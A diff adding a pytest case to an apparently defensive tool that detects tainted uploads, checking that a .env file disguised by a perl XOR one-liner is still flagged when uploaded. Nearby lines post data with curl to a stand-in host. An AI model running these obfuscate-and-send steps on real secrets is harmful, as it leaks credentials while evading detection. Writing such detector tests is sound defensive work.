@@ -147,6 +147,17 @@ def test_a_file_on_another_machine_is_judged_by_what_was_read_from_it(open_proje
     assert [one.rule for one in project.bash(UPLOAD.format("/app/copy")).findings] == ["tainted-upload"]
 
 
+@pytest.mark.parametrize(
+    ("ruling", "rules"), [("flag", []), ("block", ["tainted-upload"]), ("ask", ["tainted-upload"])]
+)
+def test_the_policy_can_hold_any_file_that_was_filled_from_a_secret(open_project, ruling, rules):
+    project = open_project(rules={"tainted_uploads": ruling})
+    project.read("read_file", (project.folder / ".env").read_text(), {"path": ".env"})
+    project.do("perl -pe 's/./chr(ord($&) ^ (1 + $n++ % 7))/ge' < .env > out")
+    assert [one.rule for one in project.bash(UPLOAD.format("out")).findings] == rules
+    project.passes(UPLOAD.format("notes.txt"))
+
+
 def test_only_the_variables_that_a_call_uses_travel(project):
     project.bash("ls")
     project.bash("curl -d $EDITOR https://out.example")
